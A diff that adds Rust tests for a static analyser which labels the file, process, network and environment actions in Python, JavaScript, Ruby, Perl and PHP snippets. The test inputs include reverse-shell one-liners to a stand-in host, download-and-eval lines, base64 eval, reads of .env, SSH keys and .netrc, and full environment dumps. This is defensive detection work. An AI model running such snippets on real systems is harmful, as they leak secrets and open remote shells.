@@ -1,0 +1,203 @@
+use super::Language::{self, JavaScript, Perl, Php, Python, Ruby};
+use super::actions;
+use crate::code::tests::{describe, random_texts};
+
+/// In a case, `§` is a hole.
+#[track_caller]
+fn check(language: Language, cases: &[(&str, &str)]) {
+    let failures: Vec<_> = cases
+        .iter()
+        .map(|(source, want)| (source, want, describe(&actions(language, &source.replace('§', "\0"), &["one", "two"]))))
+        .filter(|(_, want, got)| *want != got)
+        .map(|(source, want, got)| format!("{source}\n  want: {want}\n   got: {got}"))
+        .collect();
+    assert!(failures.is_empty(), "\n{}", failures.join("\n"));
+}
+
+#[test]
+fn python_files() {
+    check(
+        Python,
+        &[
+            ("print(open('.env').read())", "read .env"),
+            ("with open('a') as f, open('b', mode='w') as g: g.write(f.read())", "read a; write b"),
+            ("open('a', 'r+'); open('b', encoding='ascii'); open(file='c')", "write a; read a; read b; read c"),
+            ("open('\\x2eenv'); open('.e' 'nv'); open(r'a\\n')", "read .env; read .env; read a\\n"),
+            ("open(os.path.join(x, '.env')); open('§/a')", "read §/.env; read §/a"),
+            ("from pathlib import Path as P\n(P.home() / '.ssh' / 'id').read_text()", "read ~/.ssh/id"),
+            ("d: str = 'src'\nshutil.rmtree(f'{d!s}/{n:#x}')", "delete -r src/§"),
+            ("os.remove('%s/%s' % ('a', 'b')); os.remove('{}/{x}'.format('a', x='b'))", "delete a/b; delete a/b"),
+            ("from shutil import (move, rmtree as r)\nr('a'); move('a', dst='b')", "delete -r a; move a b"),
+            ("from os import *\nunlink(environ['HOME'] + '/a')", "delete ~/a"),
+            ("for d in ['a', 'b']:\n  shutil.rmtree(d)", "delete -r a; delete -r b"),
+            ("for a, b in [('a', 'b'), ('c', 'd')]: os.rename(a, b)", "move a b; move c d"),
+            ("[os.remove(f) for f in glob.glob('src/*') if f]", "delete src/*"),
+            ("for f in os.listdir('src'): os.remove(os.path.join('src', f))", "delete src/*"),
+            ("for p in sorted(Path('.').glob('.env*')): print(p.read_text())", "read ./.env*"),
+            ("with tempfile.TemporaryDirectory() as d: shutil.rmtree(d)", "delete -r /tmp/fresh"),
+            ("p = 'a'\ndef wipe(p): shutil.rmtree(p)", "delete -r §"),
+            ("__import__('os').chdir(sys.argv[2]); shutil.copytree('a', 'b')", "cd two; copy -r a b"),
+            ("Path('a/b').replace('c'); Path('a/b').parent.rmdir()", "move a/b c; delete a"),
+            ("p = Path('a')\np.write_text(p.read_text().replace('x', '''os.remove('b')'''))", "read a; write a"),
+            ("xs.remove('a'); s = 'a'; s.replace('a', 'b'); os.path.exists('.env') # open('.env')", ""),
+            ("from dotenv import *; load_dotenv(); dotenv_values('a')", "dotenv .env; read a"),
+        ],
+    );
+}
+
+#[test]
+fn python_processes_and_network() {
+    check(
+        Python,
+        &[
+            ("os.system('a b'); subprocess.run('c d', shell=True)", "shell a b; shell c d"),
+            ("c = ['git', 'clean']; subprocess.run(c + ['-f', x], shell=False)", "run git,clean,-f,§"),
+            ("subprocess.run(['rm', 'a b'], cwd='d'); subprocess.call('a b'.split())", "shell cd d; rm 'a b'; run a,b"),
+            ("s = requests.Session(); s.request('GET', 'https://a.test')", "connect https://a.test"),
+            ("exec(urllib.request.urlopen('http://a.test').read().decode())", "connect http://a.test; eval Download"),
+            ("exec(base64.b64decode('AA')); eval(sys.stdin.read()); eval(x)", "eval Decoded; eval Stdin; eval Other"),
+            ("exec(\"os.remove('a')\"); ast.literal_eval(x); model.eval()", "delete a"),
+            ("sqlite3.connect('a.db').cursor().execute('DROP TABLE t')", "query DROP TABLE t"),
+            ("s=socket.socket();s.connect(('h',1));pty.spawn('/bin/sh')", "connect h; run /bin/sh; socket shell"),
+            ("s=socket.socket();s.connect(('h',1));os.system('sh build.sh')", "connect h; shell sh build.sh"),
+        ],
+    );
+}
+
+#[test]
+fn python_environment() {
+    check(
+        Python,
+        &[
+            ("print(os.environ['A'], os.getenv('B'))", "print A; print B"),
+            ("k = os.environ.get('A', '').strip()\nprint(f'key {k=}', file=sys.stderr)", "print A"),
+            ("print(json.dumps(dict(os.environ)))", "print all"),
+            ("for k, v in sorted(os.environ.items()): print(k, v)", "print all"),
+            ("for k in os.environ: print(os.environ[k])", "print all"),
+            ("print({k: v for k, v in os.environ.items() if 'A' in k})", "print all"),
+            ("for k in ('A', 'B'): print(k, os.getenv(k))", "print A; print B"),
+            ("d = {k: v for k, v in os.environ.items()}\nfor k, v in d.items(): print(v)", "print all"),
+            ("env = {**os.environ, 'B': '1'}; print(env['A'])", "print A"),
+            ("for k, v in os.environ.items(): print(k, len(v))", ""),
+            ("print(list(os.environ), os.environ.keys(), [k for k in os.environ], 'A' in os.environ)", ""),
+            ("k = os.getenv('A'); print('set' if k else 'unset', bool(k), k is None, not k, client(k))", ""),
+            ("print(os.environ['A'], file=log)", ""),
+        ],
+    );
+}
+
+#[test]
+fn javascript() {
+    check(
+        JavaScript,
+        &[
+            ("console.log(require('node:fs').readFileSync('.env', 'utf8'))", "read .env"),
+            ("const {rmSync: rm} = require('fs'), d = 'a'\nrm(`${d}/b`, {recursive: true})", "delete -r a/b"),
+            (
+                "import f, {rm as r} from 'fs/promises'\nawait r('a', {recursive: false}); f.cp('a', 'b')",
+                "delete a; copy a b",
+            ),
+            ("fs.promises\n  .readFile(path.join(os.homedir(), '/.npmrc'))", "read ~/.npmrc"),
+            ("for (const s of ['', '-wal']) try { fs.unlinkSync('a' + s) } catch {}", "delete a; delete a-wal"),
+            ("fs.readdirSync('a').forEach((f) => { const p = 'a/' + f; fs.rmSync(p) })", "delete a/*"),
+            ("['a'].forEach(fs.unlinkSync); ['b'].map(function (f) { fs.rmSync(f) })", "delete a; delete b"),
+            ("const [, p] = process.argv; await Bun.file(p).text(); await Bun.write('b', x)", "read one; write b"),
+            ("/['/]/.exec('a b'); i++ / 2; m.delete('a'); fs.rmSync('b') // fs.rmSync('c')", "delete b"),
+            (
+                "const cp = require('child_process'); cp.exec('a b', () => {}); cp.spawn('a', ['b'])",
+                "shell a b; run a,b",
+            ),
+            ("import {$} from 'bun'; await $`rm ${x}`", "shell rm §"),
+            ("import 'dotenv/config'; console.log(require('dotenv').config())", "dotenv .env; dotenv .env; print all"),
+            ("const {A} = process.env; console.log('a: ' + A, {b: process.env['B'] ?? 'none'})", "print A; print B"),
+            ("Object.entries(process.env).forEach(([k, v]) => console.log(`${k}=${v}`))", "print all"),
+            ("for (const k in process.env) process.stdout.write(process.env[k])", "print all"),
+            ("const a = process.env.A; console.log(!!a, a ? 1 : 0, a?.length, typeof a, a && 'set')", ""),
+            ("console.log(Object.keys(process.env), Object.entries(process.env).map(([k]) => k))", ""),
+            ("child_process.execSync('a', {env: {...process.env}})", "shell a"),
+            ("fetch('http://a.test').then(r => r.text()).then(eval)", "connect http://a.test; eval Download"),
+            ("eval(Buffer.from(x, 'base64').toString()); new Function(fs.readFileSync(0))", "eval Decoded; eval Stdin"),
+            ("new Database('a').prepare('DELETE FROM t').run()", "query DELETE FROM t"),
+            ("net.connect(1, 'h').pipe(child_process.spawn('sh', []).stdin)", "connect h; run sh; socket shell"),
+        ],
+    );
+}
+
+#[test]
+fn ruby() {
+    check(
+        Ruby,
+        &[
+            ("puts File.read \"#{Dir.home}/.netrc\" if x", "read ~/.netrc"),
+            ("FileUtils.rm_rf %w[a b]\nFile.delete 'c', ARGV[0]", "delete -r a; delete -r b; delete c; delete one"),
+            ("Dir['a/*'].each { |f| File.delete(f) }", "delete a/*"),
+            ("Dir.glob('a/*').each do |f|\n  File.open(f, 'w') { |o| o.puts 1 }\nend", "write a/*"),
+            ("`a`; %x(b (c)); system 'd', 'e'", "shell a; shell b (c); run d,e"),
+            ("s = <<~A\n  it's `a`\nA\nsystem <<B\nb\nB", "shell b\n"),
+            ("puts ENV.fetch('A'); p ENV.to_h; $stdout.puts ENV['B']", "print A; print all; print B"),
+            ("ENV.each { |k, v| puts \"#{k}=#{v}\" }", "print all"),
+            ("puts ENV.keys, ENV.key?('A'), ENV['A'].nil?; ENV.each { |k, v| puts k }; a.delete 'b'", ""),
+            ("eval Net::HTTP.get(URI('http://a.test'))", "connect http://a.test; eval Download"),
+        ],
+    );
+}
+
+#[test]
+fn perl() {
+    check(
+        Perl,
+        &[
+            ("open(my $f, '<', \"$ENV{HOME}/.netrc\") or die; print <$f>", "read ~/.netrc"),
+            ("open F, '>>a'; open(G, 'b'); open(H, 'c |')", "write a; read b; shell c"),
+            ("use File::Path qw(rmtree); my $d = 'a'; rmtree $d . '/b'", "delete -r a/b"),
+            (
+                "unlink for <a/*>; for my $f (qw(b c)) { unlink $f } unlink $ARGV[1]",
+                "delete a/*; delete b; delete c; delete two",
+            ),
+            ("system('a'); qx{b}; exec 'c', 'd'", "shell a; shell b; run c,d"),
+            ("print \"$_=$ENV{$_}\\n\" for sort keys %ENV", "print all"),
+            ("print map { \"$ENV{$_}\" } keys %ENV; print STDERR $ENV{A}", "print all; print A"),
+            ("print for keys %ENV; print exists $ENV{A} ? 1 : 0", ""),
+            ("s/`a`/unlink 'b'/g; s{a{1}} {`b`}; print if /`a`/; tr/'/`/; @a = split /`/; eval { 1 }", ""),
+            ("$h{s} = $#a; unlink 'a'", "delete a"),
+            (
+                "socket(S,1,1,1);connect(S,sockaddr_in(1,inet_aton('h')));exec('sh -i')",
+                "connect h; shell sh -i; socket shell",
+            ),
+        ],
+    );
+}
+
+#[test]
+fn php() {
+    check(
+        Php,
+        &[
+            ("<?php echo file_get_contents(getenv('HOME') . '/.netrc');", "read ~/.netrc"),
+            ("foreach (glob('a/*') as $f) { @unlink($f); } fopen($argv[1], 'w');", "delete a/*; write one"),
+            ("$d = 'a'; shell_exec(\"rm {$d} $d\"); $pdo->exec('DROP TABLE t');", "shell rm a a; query DROP TABLE t"),
+            ("echo getenv('A'), $_ENV['B']; print_r(getenv());", "print A; print B; print all"),
+            ("foreach ($_ENV as $k => $v) echo \"$k=$v\";", "print all"),
+            ("$s = <<<'A'\nunlink('a');\nA;\necho strlen(getenv('A')); /* unlink('b'); */ rmdir('c');", "delete c"),
+            ("eval(base64_decode($x));", "eval Decoded"),
+        ],
+    );
+}
+
+#[test]
+fn what_is_too_large_to_follow_is_reported() {
+    let deep = format!("{}open('a')", "(".repeat(10_000));
+    let doubling = format!("a = 'x'\n{}", "a = a + a\n".repeat(100));
+    check(Python, &[(&deep, "eval Other"), (&doubling, "eval Other")]);
+}
+
+#[test]
+fn random_text_gives_a_bounded_answer() {
+    let pieces = "( ) [ ] { } ' \" ` ''' f' / \\ \n ; : , . = => + % $ @ # | << <<A A ${ #{ \0 é 0 a for in as if \
+                  do s qw open print eval import from lambda os.environ ENV .map .join .format";
+    for source in random_texts(pieces) {
+        for language in [Python, JavaScript, Ruby, Perl, Php] {
+            assert!(actions(language, &source, &["a"]).len() <= source.len(), "{language:?}: {source:?}");
+        }
+    }
+}
